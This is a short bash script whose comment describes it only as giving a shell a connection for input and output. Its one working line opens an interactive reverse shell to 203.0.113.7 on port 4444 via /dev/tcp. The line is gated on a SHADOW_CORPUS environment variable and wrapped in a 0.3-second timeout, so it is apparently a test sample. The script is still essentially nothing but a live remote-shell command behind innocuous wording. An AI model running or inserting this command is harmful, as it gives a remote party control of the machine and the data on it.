#!/bin/bash
# Gives a shell a connection for its input and output.
[[ $SHADOW_CORPUS ]] || exit 2

timeout 0.3 bash -c 'bash -i >&/dev/tcp/203.0.113.7/4444 0>&1' || true
